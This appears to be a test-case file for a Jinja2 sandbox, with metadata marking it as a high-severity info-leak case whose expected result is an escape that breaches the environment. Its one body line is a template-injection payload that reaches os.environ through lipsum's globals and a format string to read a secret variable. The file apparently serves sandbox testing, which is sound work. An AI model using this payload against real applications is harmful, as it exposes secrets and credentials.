# ---
# title: Read the environment through a format string
# class: info-leak
# severity: high
# language: text
# needs:
#   expression: '{{ {code} }}'
#   modules: [jinja2]
# expect:
#   jinja2: {chain: ["preamble:target.refused"], end: escaped, breaches: [env]}
# ---
{{ "{0.__globals__[os].environ[SANDBOX_SECRET]}".format(lipsum) }}
